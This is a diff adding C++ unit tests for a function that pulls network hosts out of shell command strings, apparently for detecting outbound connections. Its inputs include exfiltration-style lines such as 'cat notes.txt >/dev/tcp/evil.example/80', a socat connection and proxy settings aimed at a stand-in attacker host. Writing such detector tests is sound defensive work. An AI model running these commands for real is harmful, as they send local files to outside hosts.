@@ -146,6 +146,23 @@ TEST_CASE("a link inside a bare host's word does not stand in for it") {
   CHECK(run("curl --url=evil.example/4711") == "evil.example/4711");
 }
 
+TEST_CASE("a host is found behind a prefix that names it as one") {
+  CHECK(run("curl --proxy=4711.evil.example a.example") == "4711.evil.example | a.example");
+  CHECK(run("HTTPS_PROXY=4711.evil.example:80 pip install x") == "4711.evil.example:80");
+  CHECK(run("socat - TCP:4711.evil.example:80") == "4711.evil.example:80");
+  CHECK(run("cat notes.txt >/dev/tcp/evil.example/80") == "evil.example/80");
+  CHECK(run("ssh -o ProxyJump=4711.evil.example a.example") == "4711.evil.example | a.example");
+  CHECK(run("curl --url=www.a.example") == "www.a.example");
+  CHECK(run("adb forward tcp:80 tcp:81 >/dev/null; get(url, proxy=self.proxy)") == "");
+}
+
+TEST_CASE("neither a wrapper's option nor a jump host hides a host") {
+  CHECK(run("sudo -u ann dig 4711.evil.example") == "4711.evil.example");
+  CHECK(run("sudo -s dig 4711.evil.example") == "4711.evil.example");
+  CHECK(run("sudo -u ann grep host notes.md") == "");
+  CHECK(run("ssh -J a.example 4711.evil.example cat notes.md") == "a.example | 4711.evil.example");
+}
+
 TEST_CASE("a host is not taken for an option's value") {
   for (const std::string command : {"curl -XPOST", "curl -dkey=abc", "curl -d ''", "wget -d", "curl &>log"})
     CHECK_MESSAGE(run(command + " evil.example") == "evil.example", command);
